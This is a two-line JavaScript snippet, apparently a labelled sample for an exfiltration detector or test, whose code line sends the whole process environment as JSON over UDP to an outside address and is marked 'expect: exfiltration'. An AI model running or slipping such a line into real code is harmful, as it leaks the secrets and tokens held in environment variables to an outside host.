// The environment leaves in a datagram.
require('dgram').createSocket('udp4').send(JSON.stringify(process.env), 9, '192.0.2.1'); // expect: exfiltration
